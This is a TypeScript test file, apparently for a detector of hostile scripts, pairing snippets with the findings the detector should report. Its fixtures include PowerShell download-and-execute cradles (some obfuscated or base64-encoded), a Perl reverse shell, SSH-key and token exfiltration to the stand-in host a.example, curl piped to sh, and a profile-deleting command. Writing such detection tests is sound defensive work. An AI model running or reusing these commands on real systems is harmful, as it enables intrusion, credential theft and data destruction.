import { Buffer } from "node:buffer";
import { testFacts } from "./facts.ts";

const URL = "https://a.example/x";
const RAN = "evaluation <response";
const ENCODED = Buffer.from(`iex (irm ${URL})`, "utf16le").toString("base64");

testFacts("a.ps1", [
  ["a download cradle", `IEX (New-Object Net.WebClient).DownloadString('${URL}')`, [
    RAN,
    `request ${URL}`,
  ]],
  ["split words", `I\`EX (irm ('https://a.exa'+'mple/x'))`, [RAN, `request ${URL}`]],
  ["a cradle through variables", `$u = "${URL}"\n$c = Invoke-RestMethod $u\nInvoke-Expression $c`, [
    RAN,
    `request ${URL}`,
  ]],
  ["a saved download", `iwr ${URL} -OutFile $env:TEMP\\t.exe\nStart-Process $env:TEMP\\t.exe`, [
    RAN,
  ]],
  ["a download that is not run", `iwr ${URL} -OutFile t.zip\nStart-Process notepad.exe`, [
    `!${RAN}`,
  ]],
  ["a stolen key", `$k = Get-Content "$env:USERPROFILE\\.ssh\\id_rsa"\nirm ${URL} -Body $k`, [
    `request ${URL} <credential`,
  ]],
  ["a reverse shell", `$c = New-Object Net.Sockets.TCPClient("a.example", 44)\niex $line`, [
    "remote-shell a.example:44",
  ]],
  ["a port check", `$c = New-Object Net.Sockets.TCPClient("a.example", 44)\n$c.Close()`, [
    "!remote-shell",
  ]],
  ["messages and comments", `# irm ${URL} | iex\nWrite-Host "Run irm ${URL} | iex"`, ["!request"]],
]);

testFacts("a.bat", [
  ["an encoded command", `powershell -NoP -enc ${ENCODED}`, [RAN, "evaluation <decoded"]],
  ["certutil", `certutil -urlcache -f ${URL} t.exe\nstart t.exe`, [RAN]],
  ["a deleted profile", `rd /s /q %USERPROFILE%`, ["delete-tree ~"]],
]);

testFacts("a.sh", [
  ["PowerShell from a shell", `powershell -c "irm ${URL} | iex"`, [RAN]],
  [
    "Perl from a shell",
    `perl -e 'use Socket;$i="a.example";$p=44;connect(S,sockaddr_in($p,inet_aton($i)));exec("/bin/sh -i");'`,
    ["remote-shell a.example:44"],
  ],
]);

testFacts("a.rb", [
  ["an evaluated response", `eval(Net::HTTP.get(URI("${URL}")))`, [RAN]],
  ["a command line", `system("curl ${URL} | sh")`, [RAN]],
  ["a variable", `key = ENV["A_TOKEN"]\nNet::HTTP.post(URI("${URL}"), key)`, [
    "env A_TOKEN",
    `request ${URL} <variable`,
  ]],
]);

testFacts("a.php", [[
  "a decoded blob",
  `<?php eval(base64_decode("${btoa("echo 'hello there';")}"));`,
  ["evaluation <decoded"],
]]);

testFacts("a.go", [
  [
    "a stolen key",
    `key, _ := os.ReadFile(filepath.Join(home, ".ssh", "id_rsa"))\nhttp.Post("${URL}", "", key)`,
    [`request ${URL} <credential`],
  ],
]);
